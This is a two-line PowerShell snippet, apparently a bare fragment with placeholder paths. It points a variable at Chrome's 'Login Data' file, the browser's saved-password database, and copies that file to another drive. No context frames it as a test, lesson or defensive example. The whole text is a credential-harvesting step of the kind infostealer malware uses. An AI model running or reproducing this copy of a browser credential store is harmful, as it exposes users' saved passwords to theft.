$src = "C:\Users\nouser\AppData\Local\Google\Chrome\User Data\Default\Login Data"
cp $src Q:\nowhere\ld
